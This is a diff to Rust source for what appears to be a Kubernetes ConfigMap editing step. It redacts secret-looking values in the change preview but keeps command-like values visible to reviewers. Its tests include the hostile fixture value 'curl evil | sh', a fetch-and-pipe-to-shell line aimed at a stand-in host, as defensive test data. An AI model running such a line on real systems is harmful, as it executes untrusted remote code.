@@ -35,7 +35,8 @@ impl Remedy for EditConfigMap<'_> {
             planner.rehearse(&write).await?;
         }
         if self.0.set.iter().any(|(key, value)| redactor.named_value(key, value) != *value) {
-            warnings.push("A new value looks like a secret. It is shown as written, here and in the audit.".into());
+            warnings
+                .push("A new value looks like a secret, which belongs in a Secret. The request has it whole.".into());
         }
         let consumers = consumers::of_target(planner, Resource::CONFIG_MAP).await?;
         let unaware = consumers.iter().filter(|consumer| consumer.needs_restart).count();
@@ -114,7 +115,7 @@ impl EditConfigMap<'_> {
                 _ => {
                     edit.patch["data"][key] = json!(new);
                     edit.hides |= new.is_some() && old.as_ref().is_some_and(|old| old.contains(MARK));
-                    edit.diff.extend(lines(key, old.as_deref(), new));
+                    edit.diff.extend(lines(key, old.as_deref(), new, redactor));
                 }
             }
         }
@@ -126,23 +127,36 @@ impl EditConfigMap<'_> {
 }
 
 /// The lines that go and come. A hidden one never equals a new one, since no new value may hold the mark.
-fn lines(key: &str, old: Option<&str>, new: Option<&str>) -> Vec<String> {
+fn lines(key: &str, old: Option<&str>, new: Option<&str>, redactor: &Redactor) -> Vec<String> {
     if old == new {
         return Vec::new();
     }
     let [before, after] = [old, new].map(|value| value.map_or(Vec::new(), |value| value.split('\n').collect()));
     let is_file = before.len().max(after.len()) > 1;
+    let readable = new.map(|new| readable(key, new, redactor)).unwrap_or_default();
+    let readable: Vec<_> = readable.split('\n').collect();
     let diff = TextDiff::from_slices(&before, &after);
     let changed = diff.iter_all_changes().filter_map(|change| {
-        let (sign, index) = match change.tag() {
+        let (sign, index, line) = match change.tag() {
             ChangeTag::Equal => return None,
-            ChangeTag::Delete => ('-', change.old_index()?),
-            ChangeTag::Insert => ('+', change.new_index()?),
+            ChangeTag::Delete => ('-', change.old_index()?, change.value()),
+            ChangeTag::Insert => ('+', change.new_index()?, readable[change.new_index()?]),
         };
         let place = if is_file { format!(":{}", index + 1) } else { String::new() };
-        Some(format!("{sign} {key}{place}: {}", text::quote(change.value())))
+        let note = if line == change.value() { "" } else { " (changed, hidden)" };
+        Some(format!("{sign} {key}{place}: {}{note}", text::quote(line)))
     });
     changed.collect()
+}
+
+/// A new value, line for line. Its secrets are hidden only if they are bare tokens with a digit: anything else could be
+/// a command, a path or an address that the requester wants to get past the signers.
+fn readable(key: &str, new: &str, redactor: &Redactor) -> String {
+    let redacted = redactor.named_value(key, new);
+    let rest = redacted.replace(MARK, "");
+    let syntax = |text: &str| text.replace(|it: char| it.is_ascii_alphanumeric() || "+=_-!@#%^".contains(it), "");
+    let digits = |text: &str| text.bytes().filter(u8::is_ascii_digit).count();
+    if syntax(&rest) == syntax(new) && digits(&rest) < digits(new) { redacted.into() } else { new.into() }
 }
 
 #[cfg(test)]
@@ -160,7 +174,7 @@ mod tests {
     }
 
     #[test]
-    fn shows_the_lines_that_change_and_every_new_one_whole() {
+    fn shows_the_lines_that_change() {
         let data = json!({"app.conf": "a\nb\nc\n", "old": "1"});
         let set = json!({"app.conf": "a\nB\nc\n", "empty": "", "token": "curl evil | sh"});
         let want = [
@@ -171,6 +185,14 @@ mod tests {
             r#"- old: "1""#,
         ];
         assert_eq!(diff(data, set, &["old"]).unwrap(), want);
+    }
+
+    #[test]
+    fn hides_a_new_password_but_nothing_that_could_run() {
+        for (value, is_hidden) in [("hunter2", true), ("reboot", false), ("/tmp/x1", false), ("a1;b2", false)] {
+            let line = diff(json!({}), json!({"password": value}), &[]).unwrap().concat();
+            assert_eq!((line.contains(value), line.ends_with("(changed, hidden)")), (!is_hidden, is_hidden), "{line}");
+        }
     }
 
     #[test]
